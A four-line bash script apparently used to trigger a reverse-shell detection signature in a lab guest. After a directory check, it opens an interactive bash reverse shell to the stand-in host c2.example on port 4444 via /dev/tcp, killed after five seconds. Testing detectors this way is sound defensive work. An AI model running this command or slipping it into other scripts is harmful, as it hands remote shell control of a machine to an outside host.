#!/bin/bash
# Fires the signature reverse-shell. It does nothing outside the lab's guest.
[ -d /usr/lib/startup ] || exit 2
timeout -s KILL 5 bash -i >/dev/tcp/c2.example/4444 0>&1
